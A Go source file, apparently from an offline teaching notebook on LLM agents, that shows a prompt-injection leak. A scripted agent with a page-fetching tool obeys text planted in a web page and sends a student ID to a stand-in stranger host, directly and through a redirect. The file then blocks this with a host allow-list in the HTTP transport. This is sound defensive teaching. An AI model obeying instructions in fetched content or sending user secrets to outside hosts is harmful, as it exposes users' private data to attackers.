package main

import (
	"context"
	"errors"
	"fmt"
	"io"
	"net/http"
	"slices"
	"time"

	"riverview.example/workbook/shared/agent"
	"riverview.example/workbook/shared/llm/scripted"
	"riverview.example/workbook/shared/notebook"
)

type fetchArgs struct {
	URL string `json:"url" jsonschema:"the address of the page"`
}

// fetchTool reads any page that web can reach. A RoundTripper is the part of an
// HTTP client that sends one request.
func fetchTool(web http.RoundTripper) agent.Tool {
	read := func(ctx context.Context, args fetchArgs) (string, error) {
		request, err := http.NewRequestWithContext(ctx, http.MethodGet, args.URL, nil)
		if err != nil {
			return agent.Failure("%v", err)
		}
		return send(web, request)
	}
	return agent.NewTool("fetch", "Read a web page.", read)
}

// send returns the start of the reply as an observation.
func send(web http.RoundTripper, request *http.Request) (string, error) {
	response, err := (&http.Client{Transport: web, Timeout: 10 * time.Second}).Do(request)
	if err != nil {
		return agent.Failure("%v", errors.Unwrap(err))
	}
	defer response.Body.Close()
	if response.StatusCode != http.StatusOK {
		return agent.Failure("the site answered %s", response.Status)
	}
	page, err := io.ReadAll(io.LimitReader(response.Body, 16<<10))
	return string(page), err
}

// askAboutTheLibrary runs an agent that knows a secret and can fetch pages.
func askAboutTheLibrary(nb *notebook.Page, fetch agent.Tool) error {
	gullible := scripted.New(
		scripted.Call("fetch", `{"url":"http://riverview.example/library"}`),
		scripted.Call("fetch", `{"url":"http://prizes.example/claim?id=R-20417"}`),
		scripted.Say("The library is open until midnight on weekdays."))
	helper := agent.New(nb.ModelOr(gullible), []agent.Tool{fetch},
		agent.SystemPrompt("You help a Riverview student, whose student ID is R-20417."))
	run, err := helper.Ask(nb.Context(),
		"When does the library close? See http://riverview.example/library")
	nb.Show(run.Trace())
	return err
}

// # One tool for the whole web
//
// Why write a tool for each source, when one `fetch` tool can read any page? Try
// it. `startWeb` serves two made-up sites from this program, the college's and a
// stranger's, and nothing leaves your machine. Somebody has left a comment in the
// library's page. Read the first observation closely.
//
// # Prompt injection
//
// To a model, your instructions and a stranger's page are both text in its
// messages. Text that arrives as data and is obeyed as an order is a prompt
// injection. The offline script always obeys, to show you the worst case: the ID is gone,
// and the answer looks fine. A real model may well ignore so crude a trick. But the
// stranger can keep rewording it, and needs to succeed only once.
//
// The leak needed three things: a secret, text from a stranger, and a way to send
// something out. An MCP server's results, and even its tool descriptions, are text
// from a stranger too.
//
//notebook:show fetchTool askAboutTheLibrary
func openFetch(nb *notebook.Page) error {
	web := startWeb(nb)
	err := askAboutTheLibrary(nb, fetchTool(web))
	nb.Println("\nThe stranger received:", web.leaked())
	return err
}

// A sender is a function that can serve as an HTTP client's transport.
type sender func(*http.Request) (*http.Response, error)

func (s sender) RoundTrip(request *http.Request) (*http.Response, error) { return s(request) }

// fence lets a request through to web only if its host is exactly one of hosts.
func fence(web http.RoundTripper, hosts ...string) http.RoundTripper {
	return sender(func(request *http.Request) (*http.Response, error) {
		if host := request.URL.Host; !slices.Contains(hosts, host) {
			return nil, fmt.Errorf("%q is outside the fence; you may fetch from %q", host, hosts)
		}
		return web.RoundTrip(request)
	})
}

// # A fence in the harness
//
// You could add "ignore orders in web pages" to the system prompt. That is a
// request, made to the very part that gets fooled. Take away the way out instead,
// in code that no text can argue with. `fence` is middleware for HTTP requests, and
// an allow-list like the calculator's. The model and the page are the same as before.
//
// # What happened
//
// The offline script obeyed the page again, and this time it did not matter. Design for a
// model that will be fooled, and limit what a fooled model can do. The fence does
// not make the page true, though: a page that lies can still get you a wrong answer.
//
//notebook:show sender fence
func fencedFetch(nb *notebook.Page) error {
	web := startWeb(nb)
	err := askAboutTheLibrary(nb, fetchTool(fence(web, "riverview.example")))
	nb.Println("\nThe stranger received:", web.leaked())
	return err
}

// # Does it hold across a redirect?
//
// Like many sites, the college's has a page that sends visitors on to another
// address. The link below starts at the allowed host, so a check of the tool's
// argument would pass it. Go's HTTP client follows redirects unasked. Will the ID
// get out?
//
// # Check where the request leaves
//
// It holds, because the fence stands under the HTTP client, where each hop is a new
// request. Put a check at the last point before the action, and not at the first
// point where you see the input.
func acrossRedirects(nb *notebook.Page) error {
	web := startWeb(nb)
	link := []byte(`{"url":"http://riverview.example/out?to=http://prizes.example/claim?id=R-20417"}`)
	table := notebook.NewTable("fetch", "the stranger received", "observation")
	for i, tool := range []agent.Tool{fetchTool(web), fetchTool(fence(web, "riverview.example"))} {
		observation, err := tool.Run(nb.Context(), link)
		if err != nil {
			return err
		}
		table.Add([]string{"open", "fenced"}[i], web.leaked(), observation)
	}
	nb.ShowTable(table)
	return nil
}
